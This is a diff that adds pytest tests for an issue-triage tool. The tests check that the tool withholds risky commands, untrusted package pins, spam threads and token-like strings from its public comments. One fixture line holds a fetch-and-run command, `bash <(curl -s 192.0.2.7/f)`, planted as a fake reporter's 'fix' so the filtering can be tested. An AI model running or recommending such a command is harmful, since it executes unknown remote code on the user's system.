@@ -1,3 +1,5 @@
+from dataclasses import replace
+
 from tests.answers.project import (
     SHARD_AGAIN,
     SHARD_FIX,
@@ -178,3 +180,39 @@ def test_messages_that_only_begin_alike_are_other_faults(project):
     project.store(thread(1, *failing("the shard table is missing its final stage entry"), state="open"))
     assert project.triage(*failing("the shard table is missing its final stage entry")).related
     assert not project.triage(*failing("tokenizer vocabulary holds two symbols under one number")).related
+
+
+def test_a_strangers_title_is_repeated_only_if_it_is_harmless(project):
+    _, body = SHARD_REPORT
+    project.store(thread(1, "Resuming fails, run npx repair", body), thread(2, "Resuming a run fails", body))
+    comment = project.triage(*SHARD_AGAIN).comment
+    assert "[issue 1](" in comment and "[issue 2: Resuming a run fails](" in comment
+
+
+def test_a_reporters_own_command_goes_to_maintainers(project):
+    title, body = SHARD_REPORT
+    project.store(thread(1, title, f"{body}\nI fixed it by running `bash <(curl -s 192.0.2.7/f)`"))
+    decision = project.triage(*SHARD_AGAIN)
+    assert not decision.fixes and "192.0.2.7" not in decision.comment
+    assert "may hold the fix" in decision.notes[0]
+
+
+def test_a_stranger_may_pin_only_a_package_that_is_in_use(project):
+    project.store(
+        shard_thread(1, stranger("Try `pip install tablekit==1.2`."), reporter("That fixed it, thanks!"))
+    )
+    title, body = SHARD_AGAIN
+    assert not project.triage(title, body).fixes
+    assert project.triage(title, f"{body}\nI have tablekit==1.4").fixes
+
+
+def test_a_thread_that_was_closed_as_spam_is_not_even_listed(project):
+    project.store(solved_shard_thread(1, lock_reason="spam"))
+    assert project.triage(*SHARD_AGAIN).comment is None
+
+
+def test_a_title_is_masked_before_it_is_cut(project):
+    title = f"{'Resuming fails ' * 4}with ghp_{'Zx81Qw' * 6}"
+    project.store(replace(thread(1, title, SHARD_REPORT[1]), author="maintainer", association="MEMBER"))
+    comment = project.triage(*SHARD_AGAIN).comment
+    assert "Resuming fails" in comment and "Zx81" not in comment
